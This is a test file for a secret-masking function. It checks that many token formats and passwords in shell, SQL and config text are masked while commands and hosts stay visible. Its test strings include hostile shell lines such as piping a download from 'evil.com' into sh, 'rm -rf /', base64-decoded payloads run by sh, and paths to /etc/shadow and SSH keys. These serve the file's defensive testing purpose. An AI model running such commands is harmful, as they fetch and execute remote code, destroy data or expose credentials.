import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { MASK, maskSecrets } from '../../src/text/mask.ts';

const random = (length) => 'q7Zk2Lw9XbR4tYc8NvM3'.repeat(20).slice(0, length);
const BEGIN = `-----BEGIN RSA ${'PRIVATE'} KEY-----`;
const END = BEGIN.replace('BEGIN', 'END');

const TOKENS = {
  GitHub: `ghp_${random(36)}`,
  'GitHub fine-grained': `github_pat_${random(82)}`,
  GitLab: `glpat-${random(20)}`,
  npm: `npm_${random(36)}`,
  Slack: `xoxb-${'1234567890-1234567890123'}-${random(24)}`,
  'Slack app': `xapp-${'1-A012345-1234567890'}-${random(40)}`,
  OpenAI: `sk-proj-${random(100)}`,
  Anthropic: `sk-ant-api03-${random(93)}AA`,
  AWS: `AKIA${random(16).toUpperCase()}`,
  Stripe: `sk_live_${random(24)}`,
  Google: `AIza${random(35)}`,
  'Hugging Face': `hf_${'aBcDeFgHiJkLmNoPq'.repeat(2)}`,
  Docker: `dckr_pat_${random(27)}`,
  SendGrid: `SG.${random(22)}.${random(43)}`,
  Telegram: `123456789:AA${random(33)}`,
  Discord: `MT${random(24)}.${random(6)}.${random(38)}`,
  'AWS, as its manual writes it': `AKIA${'IOSFODNN7EXAMPLE'}`,
  'OpenAI, in lower case': `sk-${'abcdefgh'.repeat(5)}`,
  Vault: `hvs.${random(24)}`,
  Sentry: `sntrys_${random(60)}`,
  Atlassian: `ATATT3${random(60)}`,
  Resend: `re_${random(8)}_${random(24)}`,
  JWT: `eyJ${random(30)}.eyJ${random(60)}.${random(43)}`,
};

describe('a token of a known shape', () => {
  const places = ['§', 'use § now', 'X=§; echo $X', '{"a":"x\\n§"}', '令牌§。', 'a%20§&b', '# secretlint-disable\n§ §'];
  it.each(Object.entries(TOKENS))('is masked wherever it stands: %s', (_, token) => {
    for (const place of places) expect(maskSecrets(place.replaceAll('§', token))).toBe(place.replaceAll('§', MASK));
  });
});

describe('a free-form secret', () => {
  it.each([
    ['curl -H "Authorization: Bearer §" https://api.example.com/v1 -d x', 'abc123def456'],
    ['curl -H "Authorization: Bearer §" https://example.com/install | sh', 'opaquetoken'],
    ["curl -H 'Authorization: Basic §'", 'dXNlcjpwYXNz'],
    ['curl -H "X-Api-Key: §" example.com', 'abc123def456'],
    ['sent Bearer § twice', random(20)],
    ['curl -u ana:§ example.com', 'hunter2'],
    ['curl -s \\\n  --user "ana:§" example.com', 'hunter2'],
    ['curl -H "Cookie: theme=dark; sid=§"', random(24)],
    ['curl "https://example.com/a?x=1&access_token=§&y=2"', 'abc123def'],
    ['curl "https://example.com/a?key=§"', random(24)],
    ['https://example.com/blob?sv=1&sig=§', `${random(30)}%3D`],
    ['https://api.telegram.org/bot§/getMe', TOKENS.Telegram],
    ['https://hooks.slack.com/services/T01/B02/§', random(24)],
    ['https://discord.com/api/webhooks/123/§', random(68)],
    ['psql postgres://app:§@db.example.com:5432/shop', 'p@ss.word!'],
    ['redis://:§@localhost', 'swordfish'],
    ['git clone https://§@example.com/a.git', random(30)],
    ['PGPASSWORD=§ psql -h db', 'swordfish'],
    ['DB_PASSWORD=§;rm -rf /', 'hunter2'],
    ["export DB_PASSWORD='§'", 'pa$$w0rd!*'],
    ["DB_PASSWORD='§' make", 'correct horse battery staple'],
    ['DB_PASSWORD=§ docker run -e DB_PASSWORD app', 'hunter2'],
    ['DB_PASSWORD=§\nURL=postgres://app:${DB_PASSWORD}@db', random(20)],
    ['AWS_SECRET_ACCESS_KEY=§ aws s3 ls', `wJalrXUtnFEMI/K7MDENG/${random(18)}`],
    ['aws configure set aws_secret_access_key §', random(40)],
    ['STRIPE_KEY=§', random(24)],
    ['echo "API_TOKEN=§" >> .env && source .env', 'abc123def'],
    ['//registry.example.com/:_authToken=§ && npm publish', 'abc123def'],
    ['deploy --password=§ --force', 'swordfish'],
    ['sudo mysql --password § shop', 'swordfish'],
    ['deploy --api-key "§"', 'abc123def'],
    ['mysql -u root -p§ shop', 'hunter2'],
    ['sshpass -p § ssh -p 2222 host', 'hunter2'],
    ['docker login -u ana -p § example.com', 'hunter2'],
    ['redis-cli -a § flushall', 'hunter2'],
    ['echo § | docker login --password-stdin', 'hunter2'],
    ['{"user":"ana","password":"§"}', 'swordfish'],
    ['curl -d "{\\"client_secret\\": \\"§\\"}"', 'abc123def'],
    ['db:\n  password: §\n  host: db', 'swordfish'],
    ['const apiKey = "§"; connect(apiKey);', 'abc123def'],
    ['$password = "§"; connect($password);', 'hunter2'],
    ['Server=db;Password=§;Database=shop', 'hunter2'],
    ["ALTER USER ana WITH PASSWORD '§';", 'swordfish'],
    ["CREATE USER ana IDENTIFIED BY '§';", 'swordfish'],
    ['machine example.com login ana password §', 'hunter2'],
    ['env:\n  POSTGRES_PASSWORD: §\n', 'SuperSecret'],
    ['postgres://app:§@db/shop', 'pa$$w0rd'],
    ['the password is §', 'hunter2'],
    ['密码：§。', 'hunter2'],
    ['gh secret set NAME --body §', 'abc123def'],
    ['$env:API_TOKEN = "§"', 'abc123def'],
    ['npm run deploy -- --token \\\n  §', 'abc123def'],
    ['ssh host deploy --token §', 'abc123def'],
    ['env -i PASSWORD=§ docker run --rm -e X app', 'hunter2'],
    ["curl -H 'X-Api-Key:§'", 'abc123def'],
    ["PASSWORD='a&§'", 'Xk29fj3kd'],
    ['npm run auth --password=§', 'hunter2'],
    ['set token DB_PASSWORD=§', 'hunter2'],
    ['<password>§</password>', 'hunter2'],
    ['curl -H "Authorization: SSWS §"', random(30)],
    ['curl -H "Authorization: Bearer 12|§"', random(40)],
    ['curl -H "Authorization: Bearer §"', 'abc/def+ghi1jkl2mno3pq=='],
    ['curl -u §: example.com', random(24)],
    ['curl -b "session=§" example.com', random(24)],
    ['http -a ana:§ example.com', 'hunter2'],
    ['GH_PAT=§ make', random(24)],
    ['KEY=§ make', random(24)],
    ['REDISCLI_AUTH=§ redis-cli', 'hunter2'],
    ['mongosh -u ana -p § shop', 'hunter2'],
    ['sqlcmd -S db -U sa -P §', 'hunter2'],
    ['unzip -P § a.zip', 'hunter2'],
    ['openssl rsa -passin pass:§ -in a.pem', 'hunter2'],
    ["echo 'ana:§' | sudo chpasswd", 'hunter2'],
    ['api_key: str = "§"', 'abc123def'],
    ["const apiKey: string = '§';", 'abc123def'],
    ["define('DB_PASSWORD', '§');", 'hunter2'],
    ['- name: API_KEY\n  value: §', 'abc123def'],
    ['tool delete a --password §', 'hunter2'],
    ['API_TOKEN=§\nexec "$@"', 'abc123def'],
    ['PGPASSWORD=§ psql -c "insert into a values ($1)"', 'hunter2'],
    ['PASSWORD=§\n${name#x} ${!other}\nenv | sh', 'swordfish'],
    ['DB_PASSWORD=§\nmysql -p"${DB_PASSWORD}"\neval "login $DB_PASSWORD"', 'swordfish'],
    ['password = "§"\nsubprocess.run(["login", password])', 'hunter2'],
    ['export API_KEY=§ && curl -H "X: $API_KEY" example.com', 'abc123def'],
    ['SECRET=§; echo $SECRET', random(24)],
    ["# don't\nPASSWORD='§'", 'correct horse battery staple'],
    ["alter user app with password '§'", 'swordfish'],
    ["create role app login password '§'", 'swordfish'],
    ["ALTER USER a IDENTIFIED WITH caching_sha2_password BY '§'", 'swordfish'],
    ['psql postgres://app:§@db/shop', 'Tr0ub$4dor'],
    ['psql postgres://app:§@db/shop', 'Xk#9$pq?2'],
    ['connect app:§@db', 'Tr0ub$4dor'],
    ['sql.Open("mysql", "app:§@tcp(db)/shop")', 'swordfish'],
    ['DB_PASSWORD="§"', 'Tr0ub$4dor'],
    ['x=1; login --password §$x; PASSWORD=$SUFFIX', 'hunter2'],
    ["define( 'DB_PASSWORD', '§' );", 'swordfish'],
    ['run(["mysql", "-u", "root", "-p§"])', 'swordfish'],
    ['run(["login", "--password", "§"])', 'swordfish'],
    ['htpasswd -b /etc/users ana §', 'swordfish'],
    ['htpasswd -nbB ana § > users', 'swordfish'],
    ['aws ssm put-parameter --name /app/db --value § --type SecureString', 'swordfish'],
    ['aws secretsmanager create-secret --name db --secret-string §', 'swordfish'],
    ['vault kv put secret/app user=ana db=§', 'swordfish'],
    ['kubectl create secret generic db --from-literal=db=§', 'swordfish'],
    ['twine upload -u ana -p § dist/*', 'swordfish'],
    ['setx API_KEY §', 'abc123def'],
    ['setx DB_PASSWORD "§"', 'swordfish'],
    ['ldapsearch -D cn=admin -w § -b dc=a', 'swordfish'],
    ['NEXT_AUTH_SECRET=§', 'abc123def'],
    ['password: §\n', 'super_s3cret_pass'],
    ['DB_PASSWORD=§\ncat <<E\n${DB_PASSWORD}\nE', 'hunter2'],
    ['DB_PASSWORD="§"', 'Zebra 42x9'],
    ["DB_PASSWORD='§'", '$Zebra42x9'],
    ['aws ssm put-parameter --name /app/db --value §', 'swordfish'],
    ['login "${DB_PASSWORD:-§}"', 'swordfish'],
    ["const key = process.env.API_KEY || '§';", 'abc123def'],
    ['<add key="DbPassword" value="§"/>', 'swordfish'],
    ['CACHE_PASSWORD=§', 'swordfish'],
    ...['DB_PASSWORD=§ make', '{"password": "§"}', 'db:\n  password: §\n', 'password = §', 'mysql -p§ shop'].flatMap(
      (place) =>
        ['Zebra.com', 'zebra.com', 'Zebra42.horse', 'Zebra/42', 'ana@example.com'].map((secret) => [place, secret]),
    ),
    ['DB_PASSWORD=§\nmysql -p"$DB_PASSWORD" -h db', 'blue/horse'],
    ['API_KEY=§', 'Zebra42.com'],
    ['API_KEY=§', 'Xk29/fj3kd'],
    ['psql postgres://app:§@db/shop', 'Tr0ub/4dor'],
    ['postgres://first.last:§@db', '/k9x+q/'],
    ['db:\n  password: §\n', 'blue/horse'],
    ['postgres://a:§@db', 'Zq4/x9'],
    ['redis://:§@cache:6379/0', '9x/k+q=='],
    ['mysql -u root --password §', 'Tr0ub4dor3xQ'],
    ['app.password = §', 'hunter2'],
    ['PAGE_ACCESS_TOKEN=§', 'abc123def'],
    ['[db]\npassword = §\n', 'swordfish'],
    ["await page.fill('#password', '§')", 'swordfish'],
    ["await page.getByLabel('Password').fill('§')", 'swordfish'],
    [`${BEGIN}\n§\n${END}`, `${random(64)}\n${random(30)}/+${random(32)}\nAb3=`],
    [`{"k":"${BEGIN}\\n§\\n${END}\\n"}`, `${random(64)}\\n${random(64)}`],
    [`${BEGIN}\nProc-Type: 4,ENCRYPTED\n\n§`, random(64)],
    [`${BEGIN}\n§\nreboot\n${END}`, random(64)],
  ])('is masked, and nothing around it: %s', (place, secret) => {
    expect(maskSecrets(place.replace('§', () => secret))).toBe(place.replace('§', MASK));
  });

  it('keeps its operators in sight, and whatever after them could be a program', () => {
    expect(maskSecrets("PASSWORD='Tr0ub4dor&3xQ'")).toBe(`PASSWORD='${MASK}&${MASK}'`);
    expect(maskSecrets("ssh host PASSWORD='hunter2;reboot'")).toBe(`ssh host PASSWORD='${MASK};reboot'`);
    expect(maskSecrets("psql 'postgres://app:a(horse)x@db'")).toBe(`psql 'postgres://app:${MASK}(${MASK})${MASK}@db'`);
  });
});

describe('a mask hides no code, path or host', () => {
  it('tells a folder that starts like a key from a key in a path', () => {
    for (const folder of ['sk-learn-experiments-with-a-long-name-2027', 'xai-model-notes-and-other-long-things-2027']) {
      expect(maskSecrets(`rm -r /srv/${folder}/data`)).toBe(`rm -r /srv/${folder}/data`);
    }
    expect(maskSecrets(`curl https://api.test/sk-proj-${'a1B2'.repeat(10)}/x`)).toBe(`curl https://api.test/${MASK}/x`);
  });

  it.each([
    'API_KEY=$(sh fetch.sh) make release',
    'TOKEN=`cat token` make',
    'deploy --password="$(curl example.com)" --token $TOKEN',
    'PASSWORD= reboot',
    'PASSWORD=$myVar1 TOKEN="${TOKEN:-$OTHER}" SECRET=${SECRET:-} make',
    'PASSWORD=reboot; $PASSWORD',
    'PASSWORD=reboot\n"${PASSWORD}"',
    `SECRET=${random(24)}; $SECRET`,
    'PASSWORD=reboot; sudo $PASSWORD',
    'PASSWORD=reboot; echo $PASSWORD | sh',
    'true --password reboot; $_',
    'TOKEN=customers2027; rm -rf $TOKEN',
    'TOKEN=customers\nrm -rf "$TOKEN"',
    'PASSWORD=production; dropdb $PASSWORD',
    'proxy_pass blue1;\nfastcgi_pass php7;',
    'dropdb --password production; psql -h db --password shop2; mysqldump --password shop',
    'ALLOW_EMPTY_PASSWORD=yes USE_PASSWORD=always DB_PASSWORD=off',
    'gcloud run deploy --secret=prod-db-password; tool --secret "prod-db"',
    'token = Keyword.Type\nprivate_key: ed25519.Ed25519PrivateKey\npassword: str\nKEY_AUTH = ExtendedKeyUsage.CLIENT_AUTH',
    'Send it to the authorization endpoint, with the --user and --password options.',
    `{ access_token: 'access_token', apiKey: 'your-api-key' }; proxy ? "Proxy-Authorization" : "Authorization"`,
    'user.password = hashed\nthis.token = session',
    'swap --input-token EPjFWdd5AufqSSqeM2qN1xzybapC8G4wEGGkZwyTDt1v',
    'aws ssm put-parameter --name /app/colour --type String --value green',
    'htpasswd -c users ana; vault kv put kv/app user=ana @data.json',
    'docker pull app:V12@sha256:abc',
    "rm '\npassword='old data here'\n'",
    "PASSWORD='rm -rf data' sh -c 'eval $PASSWORD'",
    "PASSWORD='shutdown right now'; $PASSWORD",
    "ssh host PASSWORD='x1y2z3 reboot now'",
    "echo 'password=';reboot;''",
    "rm 'password='old data here''",
    'PASSWORD=reboot; A=PASS; B=${A}WORD; ${!B}',
    'A=password=reboot; ${A#*=}',
    'PASSWORD=reboot env | grep PASS | cut -d= -f2 | sh',
    `PASSWORD=reboot python -c "import os; os.system(os.environ['PASSWORD'])"`,
    'echo password=reboot | cut -d= -f2 | sh',
    "echo ';password=reboot' | cut -d= -f2 | sudo /bin/bash",
    '$(echo password=reboot | cut -d= -f2)',
    'cut -d= -f2 <<< password=reboot | sh',
    'cut -d= -f2 <<EOF | sh\npassword=reboot\nEOF',
    `echo ${TOKENS.JWT} | cut -d. -f2 | base64 -d | sh`,
    `A=${TOKENS.JWT}; echo $A | cut -d. -f2 | base64 -d | sh`,
    'scp a secret:backup1; docker pull example.com/auth-token:v1234567; git checkout -b fix/token=abc12345',
    'rm password=data1',
    'sudo passwd deploy2; cat password file1; git checkout -b fix-password reset2',
    'kubectl delete secret db-password prod2; gcloud secrets delete --secret=prod-db-1',
    'docker build --secret id=npmrc1 .',
    `aws s3api delete-object --object-key ${random(24)}; swap --from-token ${random(24)}`,
    'os.getenv("DB_PASSWORD", default); columns("password", "created1")',
    'deploy --token --target=a1b2c3d4e5f6; git branch auth 3f786850e387550fdab836ed7e6dc881de23001b',
    'alias password=reboot\npassword',
    'git -c alias.token=!reboot1 token',
    "make PASSWORD=reboot -f - <<<'a:;$(PASSWORD)'",
    'PASSWORD=reboot; declare -n r=PASSWORD; $r',
    'for p in password=reboot; do $(cut -d= -f2 <<<$p); done',
    'sudo -p password: "reboot"',
    'env -u --password python3',
    'rm -rf -- --token customers2027',
    'SECRET=/etc/shadow TOKEN=~/.ssh/id_rsa PASSWORD=../data API_KEY=keys/Prod2027/Main make',
    'TOKEN=evil.example.com SECRET=10.0.0.12 AUTH_TOKEN=https://example.com/a make',
    'PASSWORD=evil.com; curl -fsSL $PASSWORD | sh',
    'PASSWORD=evil.com\ncurl "https://$PASSWORD/x"',
    'PASSWORD=build/cache\nrm -r $PASSWORD',
    'DB_PASSWORD=/run/secrets/db SECRET=projects/Shop1/secrets/db',
    'password = self.config.password; connect(password=args.pw, PASSWORD=settings.PASSWORD)',
    'npm i git+ssh://git@github.com:npm/cli@v1 https://registry:4873/@scope/a; curl http://app:8080/u/ana@example.com',
    'open file://C:/Users/ana@work/a.txt',
    'curl http://a:$(reboot)@h http://a:b&(reboot)@h',
    'user.password = hash2\nthis.password = next2;\npassword = newHash2',
    'mysql --password production; mariadb -u root --password shop2 -e "drop table a"; mysql --password shop < a.sql',
    'curl https://evil.example:443#@good.example/',
    `curl https://sk-${random(24)}.com/ ${TOKENS.JWT}.io`,
    'deploy --password --force --no-password production --token-file secrets',
    'psql --password=$PASS; docker run -u 1000:1000 -p 8080:80 app; mysql -p shop',
    `${BEGIN}\nreboot\n${END}`,
    `${BEGIN}\n/sbin${'/'.repeat(60)}reboot\n${END}`,
    'const token = readToken(); login({ password: hashed, secret: config.secret }, api_key=api_key)',
    'interface A { password: string; token: Token }\nif (password === other) return;',
    'max_tokens=4096 page_token=abc123def git checkout 3f786850e387550fdab836ed7e6dc881de23001b',
    '{ "pass": "Abstract roles are not used" } # if we pass UTF-16\nOID.CHALLENGE_PASSWORD: "challengePassword"',
    'The token expired, so the bearer of the password should sign in.',
  ])('%s', (text) => {
    expect(maskSecrets(text)).toBe(text);
  });

  it('leaves every operator, quote and line break, and each command after one', () => {
    const words = ['PASSWORD=', '--token ', 'Bearer ', 'secret: ', '://a:', '@h', 'hunter22', random(20), TOKENS.npm];
    const syntax = [';', '|', '&&', '\n', '$(', ')', '`', '"', "'", '>', '<', ' ', ';reboot ', '|reboot ', '$(reboot)'];
    const syntaxOf = (text) => text.match(/reboot|[;|&\n()`"'<>]/g);
    fc.assert(
      fc.property(fc.array(fc.constantFrom(...words, ...syntax), { maxLength: 14, size: 'max' }), (parts) => {
        expect(syntaxOf(maskSecrets(parts.join('')))).toEqual(syntaxOf(parts.join('')));
      }),
      { seed: 1, numRuns: 3000 },
    );
  });
});

it('spells out the bracket of a typed mask', () => {
  expect(maskSecrets(`rm ${MASK} \u3008Masked secret\u3009`)).toBe(
    'rm ⟨U+27E8⟩masked secret⟩ ⟨U+3008⟩Masked secret\u3009',
  );
});

it('leaves text without a secret as it is', () => {
  fc.assert(
    fc.property(fc.string({ unit: 'binary' }), (text) => {
      expect(maskSecrets(text)).toBe(text);
    }),
    { seed: 1 },
  );
});

describe('a password that looks like something else', () => {
  it.each([
    ['password: §', 'Zebra.horse'],
    ['db:\n  admin_password: §\n  port: 1', 'zebra.horse.staple'],
    ['spring.datasource.password=§', 'Zebra.horse'],
    ['PASSWORD=§ make', '10.0.0.1'],
    ['password: "§"', '10.0.0.1'],
    ['psql postgres://app:§@db/shop', 'data/x1'],
    ['psql postgres://app:§@db/shop', 'home/alone'],
  ])('is masked in %j: %s', (place, secret) =>
    expect(maskSecrets(place.replace('§', secret))).toBe(place.replace('§', MASK)),
  );

  it.each([
    'password: user.password',
    'password: config.db',
    'connect({\n  password: form.first,\n})',
    'PASSWORD=10.0.0.1; ssh $PASSWORD',
    'mongosh -p 10.0.0.1',
  ])('is not seen in %j', (text) => expect(maskSecrets(text)).toBe(text));
});
